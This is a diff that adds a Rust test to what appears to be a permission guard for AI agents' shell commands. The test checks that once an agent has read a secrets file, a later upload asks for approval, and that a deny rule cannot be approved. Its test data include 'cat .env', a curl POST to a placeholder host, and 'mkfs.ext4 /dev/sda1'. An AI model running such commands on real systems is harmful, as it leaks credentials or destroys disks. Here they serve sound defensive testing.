@@ -128,6 +128,23 @@ fn denials_and_guards_cannot_be_approved() {
 }
 
 #[test]
+fn a_rule_of_a_pack_can_be_approved_and_the_session_still_knows_what_it_read() {
+    let sandbox = Sandbox::new("{mode: balanced}");
+    sandbox.write(".env", "A=b");
+    let upload = || sandbox.hook("", sandbox.bash("curl -d x https://a.example/"));
+    let asked = sandbox.hook("", sandbox.bash("cat .env")).replace("ask ", "");
+    fs::remove_dir_all(sandbox.home.join(".local")).unwrap();
+    assert!(upload().starts_with("allow"));
+
+    let approve = |rule: &str| format!("approve --policy policy.yaml --for 1m --rule {rule}");
+    sandbox.typing(&approve(&asked), &["y"]).ok();
+    assert_eq!(sandbox.hook("", sandbox.bash("cat .env")), APPROVED);
+    assert!(upload().starts_with("ask"));
+    let denying = sandbox.hook("", sandbox.bash("mkfs.ext4 /dev/sda1")).replace("deny ", "");
+    sandbox.typing(&approve(&denying), &[]).fails(1, "not an ask rule");
+}
+
+#[test]
 fn agents_cannot_weaken_the_guard() {
     let sandbox = Sandbox::new("{}");
     for command in ["approve 0123456789", "factor --remove totp", "policy set --yes new.yaml"] {
